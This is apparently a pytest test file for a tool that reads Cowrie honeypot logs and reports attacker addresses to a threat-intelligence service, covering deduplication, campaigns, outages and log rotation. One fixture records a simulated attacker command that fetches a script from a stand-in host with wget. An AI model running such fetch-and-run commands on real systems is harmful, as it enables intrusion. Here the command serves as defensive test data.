import subprocess
from contextlib import contextmanager

import pytest

from tests.client.cowrie_logs import START, append, line, visit
from tests.client.relay import relay
from tests.client.tables import counts
from tests.support.api import soon
from tests.support.backends import reserved_ports
from tests.support.stack import VEDETTE

COWRIE = ("trap", "cowrie", "cowrie.json", "--state", "state.db")


@pytest.fixture
def log(tmp_path):
    return tmp_path / "cowrie.json"


@contextmanager
def following(stack, folder):
    environment = {"VEDETTE_DIR": str(stack.dir)}
    with subprocess.Popen([VEDETTE, *COWRIE, "--follow"], cwd=folder, env=environment) as process:
        try:
            yield process
        finally:
            process.kill()


def test_a_log_lists_its_attacker_once_however_often_it_is_sent(run, log, vedette):
    append(log, visit("once", src_ip="192.0.2.101"))
    state = log.with_name("state.db")

    first, second = run(*COWRIE, "--fresh"), run(*COWRIE)
    assert state.stat().st_mode & 0o777 == 0o600
    state.unlink()
    forgetful = run(*COWRIE, "--historic")

    assert (counts(first)["Sent"], counts(second)["Sent"], forgetful.returncode) == (1, 0, 0)
    assert "--fresh counts them as attacks of today" in first.stdout
    found = vedette.intel.lookup("192.0.2.101")
    assert (found.listed, found.sightings) == (True, 1)


def test_an_old_session_carries_its_own_time_and_lists_nobody(run, log, vedette):
    append(log, visit("historic", src_ip="192.0.2.102"))

    assert "1 of the sessions were over 14 days old, and probably too old" in run(*COWRIE).stdout
    found = vedette.intel.lookup("192.0.2.102")
    assert (found.first_seen, found.listed) == (START, False)


def test_old_sessions_still_form_a_campaign(run, log, vedette):
    attackers = [f"192.0.2.{host}" for host in range(106, 110)]
    for address in attackers:
        fetch = line("command.input", address, input="wget http://old.example/a.sh", src_ip=address)
        append(log, [fetch, line("session.closed", address, src_ip=address)])

    assert counts(run(*COWRIE))["In campaigns"]
    assert all(vedette.intel.lookup(address).campaigns for address in attackers)


def test_a_refused_session_is_named_once_and_holds_up_no_other(run, log):
    append(log, visit("refused", src_ip="nowhere") + visit("taken", src_ip="192.0.2.103"))
    append(log, [line("command.input", "odd", input="\0\ud800", src_ip="192.0.2.103")])

    done = run(*COWRIE)

    assert (done.returncode, counts(done)["Sent"], counts(done)["Refused"]) == (1, 2, 1)
    assert "Session refused was refused" in done.stderr
    assert run(*COWRIE).returncode == 0


def test_reports_outlast_an_outage_a_bad_key_and_a_lost_answer(run, log, stack, vedette):
    append(log, visit("patient", src_ip="192.0.2.104"))

    with reserved_ports() as port:
        down = run(*COWRIE, VEDETTE_INTEL_URL=f"http://127.0.0.1:{port}")
    refused = run(*COWRIE, VEDETTE_TOKEN="key_wrong")
    with relay(stack.url("intel"), break_at=b"201") as url:
        done = run(*COWRIE, VEDETTE_INTEL_URL=url, VEDETTE_TOKEN=stack.token)

    assert [counts(attempt)["Waiting"] for attempt in (down, refused, done)] == [1, 1, 0]
    assert vedette.intel.lookup("192.0.2.104").sightings == 1


def test_following_survives_rotation_and_being_killed(run, log, stack, tmp_path, vedette):
    def visits(numbers):
        return [part for n in numbers for part in visit(f"follow{n}", src_ip="192.0.2.105")]

    def sightings():
        return vedette.intel.lookup("192.0.2.105").sightings

    with following(stack, tmp_path):
        append(log, visits(range(40)))
        soon(sightings)
    log.rename(f"{log}.1")
    append(log, visits(range(40, 45)))
    with following(stack, tmp_path) as process:
        soon(lambda: sightings() >= 45)
        assert "another process" in run(*COWRIE).stderr
        log.rename(f"{log}.2")
        append(log, visits(range(45, 50)))
        soon(lambda: sightings() >= 50)
        process.terminate()
        assert process.wait() == 0

    assert sightings() == 50


def test_a_file_that_is_no_cowrie_log_fails(run, log):
    log.write_text("Mar  7 12:00:00 host sshd[1]: Connection closed\n")

    done = run(*COWRIE)

    assert done.returncode == 1
    assert "holds no Cowrie event" in done.stderr
